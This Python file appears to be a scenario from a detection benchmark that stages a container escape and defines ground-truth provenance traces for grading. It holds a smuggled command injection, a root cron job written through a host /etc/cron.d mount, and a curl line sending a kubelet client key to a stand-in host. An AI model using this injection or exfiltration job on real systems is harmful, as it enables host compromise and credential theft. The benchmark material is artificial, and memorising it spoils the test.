"""A command injected into a container writes a job through a mount of the host's /etc/cron.d. It sends a key away."""

from bench.stories.guest.daemons import CRON, start_cron
from bench.stories.guest.machine import put
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

KEY = "/var/lib/kubelet/pki/client.key"
JOB = f"* * * * * root base64 {KEY} | curl -s --data-binary @- http://health.example/"
INJECTION = f"1 /dev/null; echo '{JOB}' | tee /host/etc/cron.d/node-health #"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_cron(stage, "web1")
    site.start_in_container(uid=0, volumes={"/host/etc/cron.d": "/etc/cron.d"})
    put(KEY, "not-a-real-key\n", 0o600)
    intruder, drop = stage.address(), stage.world.name("health", stage.address())

    with stage.recording("web1"):
        site.await_visits(250, 400)
        attack = site.request(intruder, "GET", "/status.page", INJECTION)
        stage.world.await_requests(drop, 2)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "*| tee *"),
        "tee": process("tee"),
        "table": file("*/etc/cron.d/node-health"),
        "cron": CRON,
        "job": process("dash", "* -c base64 *"),
        "key": file(KEY),
        "base64": process("base64"),
        "curl": process("curl"),
        "drop": connection(drop),
    }
    escape = [
        *chain("attack", "server", "shell", "tee", "table", "cron", "job", "base64", "curl", "drop"),
        Step("job", "curl"),
    ]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*escape, Step("key", "base64")], entry=("attack",), fallback="curl"),
            Trace("forward", f"ip:{intruder}", escape, fallback="shell", cleans_up=True),
        ],
        leftovers=("table",),
    )
